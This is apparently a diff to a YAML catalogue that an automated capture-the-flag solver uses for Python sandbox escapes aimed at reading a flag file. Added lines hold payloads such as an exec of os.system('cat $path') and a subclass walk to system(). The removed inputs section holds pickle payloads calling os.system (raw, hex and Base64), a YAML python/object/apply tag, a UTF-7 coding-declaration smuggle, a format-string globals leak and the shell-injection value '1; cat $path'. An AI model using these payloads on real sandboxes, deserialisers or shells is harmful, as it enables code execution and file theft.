@@ -35,6 +35,11 @@ finishes:
     about: reads the flag's file with it
     code: $x("$path").read_text()
     shows: true
+  - name: join-path
+    on: [instance pathlib.*Path*]
+    about: joins it to the path of the flag's file, and reads that
+    code: $x.joinpath("/opt/app-root/flag.txt").read_text()
+    shows: true
   - name: read-source
     on: [class _frozen_importlib_external.*FileLoader]
     about: reads the flag's file with its get_data
@@ -106,13 +111,18 @@ finishes:
     code: $x(input())
     then: print(*open("$path"))
     cost: 2
+  - name: execute-command
+    on: *executors
+    about: gives it code as a string, which runs a command
+    code: $x("__import__('os').system('cat $path')")
+    cost: 4
   - name: execute-with-builtins
     on: *executors
     about: gives it code that finds the builtins again
     code: >-
       $x("[c for c in ().__class__.__base__.__subclasses__() if c.__name__ ==
       '_wrap_close'][0].close.__globals__['system']('cat $path')")
-    cost: 6
+    cost: 10
   - name: debugger
     on: [function builtins.breakpoint, function pdb.set_trace, function sys.breakpointhook]
     about: starts the debugger with it, which runs the next line of the input
@@ -235,43 +245,3 @@ finishes:
       [*open("$path")]
     shows: true
     cost: 100
-
-inputs:
-  - name: encoding-declaration
-    about: declares the encoding UTF-7, in which a comment can hold a line of code
-    cause: The filter reads the text in another encoding than the compiler does.
-    code: "# coding: utf-7\n#+AAoAcAByAGkAbgB0ACgAKgBvAHAAZQBuACgAJwAvAG8AcAB0AC8AYQBwAHAALQByAG8AbwB0AC8AZgBsAGEAZwAuAHQAeAB0ACcAKQAp-"
-  - name: carriage-return
-    about: ends a comment with a carriage return, which only the compiler takes for a new line
-    cause: The filter and the compiler disagree on where a line ends.
-    code: "#\rprint(*open(\"$path\"))"
-    cost: 100
-  - name: pickle
-    about: is a pickle that calls os.system
-    cause: A pickle can name any function.
-    code: "cos\nsystem\n(Vcat $path\ntR."
-  - name: pickle-of-builtin
-    about: is a pickle that calls open
-    cause: A pickle can name any function.
-    code: "cbuiltins\nopen\n(V$path\ntR."
-    cost: 2
-  - name: pickle-in-hex
-    about: is a pickle in hexadecimal that calls os.system
-    cause: A pickle can name any function.
-    code: 636f730a73797374656d0a285663617420666c61672e7478740a74522e
-  - name: pickle-in-base64
-    about: is a pickle in Base64 that calls os.system
-    cause: A pickle can name any function.
-    code: Y29zCnN5c3RlbQooVmNhdCBmbGFnLnR4dAp0Ui4=
-  - name: yaml-tag
-    about: is YAML with a tag that calls os.system
-    cause: A YAML tag can name any function.
-    code: '!!python/object/apply:os.system ["cat $path"]'
-  - name: format-string
-    about: is a format string that shows the globals behind its argument
-    cause: The input is used as a format string, whose fields can read attributes.
-    code: '{0.__init__.__globals__}'
-  - name: shell-command
-    about: adds a second command for a shell
-    cause: The input becomes part of a shell's command.
-    code: 1; cat $path
